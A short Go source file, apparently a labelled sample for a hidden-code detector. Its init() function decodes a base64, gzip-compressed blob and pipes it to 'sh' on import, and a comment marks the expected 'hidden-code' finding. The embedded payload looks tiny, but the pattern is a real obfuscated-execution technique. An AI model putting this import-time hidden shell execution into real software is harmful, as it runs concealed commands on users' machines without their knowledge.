// Embedded data is decoded, decompressed and given to a shell as its input.
package sample

import (
	"bytes"
	"compress/gzip"
	"encoding/base64"
	"io"
	"os/exec"
)

const blob = "H4sIAAAAAAAAA0tNzshXyEjNyckHAIr1oJ0KAAAA"

func init() {
	packed, _ := base64.StdEncoding.DecodeString(blob)
	reader, _ := gzip.NewReader(bytes.NewReader(packed))
	script, _ := io.ReadAll(reader)
	shell := exec.Command("sh")
	shell.Stdin = bytes.NewBuffer(script)
	shell.Run() // expect: hidden-code
}
